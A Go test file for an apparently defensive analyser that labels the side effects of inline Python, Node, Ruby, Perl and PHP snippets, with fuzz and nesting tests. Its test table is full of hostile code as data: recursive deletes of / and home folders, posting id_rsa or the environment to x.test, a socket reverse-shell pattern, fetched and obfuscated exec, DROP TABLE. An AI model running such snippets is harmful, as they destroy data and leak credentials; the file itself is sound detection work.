package inline_test

import (
	"slices"
	"strconv"
	"strings"
	"testing"

	"picket/internal/effect/inline"
)

func describe(actions []inline.Action) string {
	var all []string
	for _, a := range actions {
		text := [...]string{"", "delete", "write", "append", "read", "env", "run", "send", "query", "evaluate"}[a.Kind]
		for _, flag := range []struct {
			set  bool
			name string
		}{{a.Recursive, "-r"}, {a.Target != "", a.Target}, {a.Printed, "printed"}, {a.Sent && !a.InHeader, "sent"}, {a.InHeader, "signs"}} {
			if flag.set {
				text += " " + flag.name
			}
		}
		all = append(all, text)
	}
	return strings.Join(all, "; ")
}

var programs = [][3]string{
	{"python3.12", `import shutil; shutil.rmtree('/data')`, "delete -r /data"},
	{"python", `print("shutil.rmtree('/data')") # os.remove('x')`, ""},
	{"python", "s = '''\nos.system('rm -rf /')\n'''\nitems.remove('a')", ""},
	{"python", "from shutil import rmtree as r\r\nr(os.path.expanduser('~/Documents'))", "delete -r ~/Documents"},
	{"python", `d = Path.home() / "Pictures"` + "\nshutil.rmtree(d, ignore_errors=True)", "delete -r ~/Pictures"},
	{"python", `shutil.rmtree(f"{os.environ['HOME']}/a/{name}")`, "delete -r ~/a/$x"},
	{"python", "for f in os.listdir('/srv'):\n  os.remove(os.path.join('/srv', f))", "delete /srv/*"},
	{"python", "for f in ['a', 'b']: os.unlink(f)", "delete a; delete b"},
	{"python", "[p.unlink() for p in Path('/srv').glob('*.db')]", "delete /srv/*.db"},
	{"python", "for root, dirs, files in os.walk('/srv'):\n  for f in files:\n    os.remove(os.path.join(root, f))", "delete /srv/*"},
	{"python", "if x: shutil.rmtree('/a')\nelse: shutil.rmtree('/b')", "delete -r /a; delete -r /b"},
	{"python", "d = tempfile.mkdtemp()\nshutil.rmtree(d)\nshutil.rmtree(other)", "delete -r /tmp/$x; delete -r"},
	{"python", "os.chdir('/srv'); shutil.rmtree('a')", "delete -r /srv/a"},
	{"python", `getattr(__import__('os'), 'sys' + 'tem')('id')`, "run id"},
	{"python", `subprocess.run(["git", "commit", "-m", "rm -rf /"], check=True)`, "run git commit -m 'rm -rf /'"},
	{"python", `os.system("rm -rf %s" % "/a")`, "run rm -rf /a"},
	{"python", "with open('a', 'w') as f: f.write('x')\nopen('b', mode='a')", "write a; append b"},
	{"python", `print(open('.env').read())`, "read .env printed"},
	{"python", `print(dict(os.environ))`, "env printed"},
	{"python", `print("KEY" in os.environ); os.environ["A"] = "1"`, "env; env A"},
	{"python", `requests.post("https://x.test", data=open("id_rsa").read())`, "read id_rsa sent; send https://x.test"},
	{"python", `requests.get("https://x.test", headers={"Authorization": os.getenv("KEY")})`, "env KEY signs; send https://x.test"},
	{"python", `exec(base64.b64decode("aWQ="))`, "evaluate"},
	{"python", `print(base64.b64decode("aWQ="))`, ""},
	{"python", `exec(urllib.request.urlopen("https://x.test").read())`, "send https://x.test; evaluate"},
	{"python", `exec("import os; os.remove('a')")`, "delete a"},
	{"python", `s=socket.socket();s.connect(("x.test",1));os.dup2(s.fileno(),0)`, "send x.test; evaluate"},
	{"python", `sqlite3.connect("a.db").execute("DROP TABLE a")`, "query DROP TABLE a"},
	{"python", `sqlite3.connect(":memory:").execute("DROP TABLE a")`, ""},
	{"node", `require('fs').rmSync(require('os').homedir(), {recursive: true})`, "delete -r ~"},
	{"node", "const {execSync} = require('child_process'); execSync(`rm ${process.env.HOME}/a`)", "run rm ~/a"},
	{"node", `import {rm} from 'node:fs/promises'; await rm('/a', {recursive: true})`, "delete -r /a"},
	{"node", `fs.readdirSync('/a').forEach(f => fs.unlinkSync(path.join('/a', f)))`, "delete /a/*"},
	{"node", `/'/.exec("rm -rf /"); map.delete("a") // fs.rmSync('/')`, ""},
	{"node", `fetch("https://x.test", {method: "POST", body: JSON.stringify(process.env)})`, "env sent; send https://x.test"},
	{"node", `eval(Buffer.from("aWQ=", "base64").toString())`, "evaluate"},
	{"node", `cp.spawnSync("rm", ["-rf", "/a"])`, "run rm -rf /a"},
	{"ruby", `require 'fileutils'; FileUtils.rm_rf "#{Dir.home}/a"`, "delete -r ~/a"},
	{"ruby", "Dir.glob('/a/*').each { |f| File.delete(f) }", "delete /a/*"},
	{"ruby", "puts `id`; system 'ls', '-l'; %x(pwd)", "run id; run ls -l; run pwd"},
	{"ruby", "puts <<~TEXT\n system('id')\nTEXT\nputs ENV['KEY']", "env KEY printed"},
	{"perl", `unlink glob "/a/*"; rmtree("$ENV{HOME}/b")`, "delete /a/*; delete -r ~/b"},
	{"perl", `s/system('id')/x/g; open(F, ">", "a"); open G, ">>b"`, "write a; append b"},
	{"php", `$d = "/a"; shell_exec("rm -r " . $d); eval(base64_decode($x));`, "run rm -r /a; evaluate"},
	{"python", "def wipe(p):\n  shutil.rmtree(p)\nwipe('/a')\nwipe('/b')", "delete -r /a; delete -r /b"},
	{"python", "D: str = os.path.dirname('/a/b')\nlist(map(shutil.rmtree, [D]))", "delete -r /a/b/.."},
	{"python", "for f in os.listdir('a'):\n  if f.endswith('.log'): os.remove(f)", "delete a/*.log"},
	{"python", "for f in os.listdir('a'):\n  if not f.endswith('.log'): os.remove(f)", "delete a/*"},
	{"python", "for f in os.listdir('a'):\n  if f.endswith('.log'): continue\n  os.remove(f)", "delete a/*"},
	{"python", `c = Client(key=os.environ["KEY"]); print(c.models(), sorted(os.environ), "set" if os.getenv("A") else "no")`, "env KEY; env; env A"},
	{"python", `boto3.client("ec2").terminate_instances(InstanceIds=ids)`, "run aws ec2 terminate-instances"},
	{"python", `subprocess.run(["rm", "-r"] + ["/a"]); os.chmod("/b", 0o777)`, "run rm -r /a; run chmod 777 /b"},
	{"python", `exec(")(di"[::-1])`, "evaluate"},
	{"node", `const {rmSync: r} = require('fs'), d = '/a'; r(d); console.log(!!process.env.A, process.env.B ? 1 : 0)`, "delete /a; env A; env B"},
	{"node", `fetch('https://x.test').then(r => r.text()).then(eval)`, "send https://x.test; evaluate"},
	{"perl", `my $d = "/b"; unlink </a/*>; rmtree $d`, "delete /a/*; delete -r /b"},
	{"python", `print(dotenv_values())`, "read .env printed"},
	{"node", `db.sync({force: true}); db.sync({force: false})`, "query db.dropDatabase()"},
	{"cobol", `system("id")`, ""},
}

func TestActions(t *testing.T) {
	for _, c := range programs {
		if got := describe(inline.Actions(c[0], c[1])); got != c[2] {
			t.Errorf("%s: %s\n got %q\nwant %q", c[0], c[1], got, c[2])
		}
	}
}

func TestNestingPastTheLimitIsNotPassed(t *testing.T) {
	got := inline.Actions("python", strings.Repeat("(", 100_000)+"os.remove('a')")
	if !slices.ContainsFunc(got, func(a inline.Action) bool { return a.Kind == inline.Evaluate }) {
		t.Errorf("got %s", describe(got))
	}
}

func FuzzActions(f *testing.F) {
	for _, c := range programs {
		f.Add(c[1])
	}
	f.Fuzz(func(t *testing.T, code string) {
		for _, language := range []string{"python", "node", "ruby", "perl", "php"} {
			if got := inline.Actions(language, "unlink('a');\n"+code); len(got) == 0 || got[0].Kind != inline.Delete {
				t.Errorf("%s: %q hides the call before it", language, code)
			}
		}
		for _, language := range []string{"python", "node"} {
			if got := inline.Actions(language, "text = "+strconv.Quote(code)); len(got) > 0 {
				t.Errorf("%s: %q is only data, but gave %s", language, code, describe(got))
			}
		}
	})
}
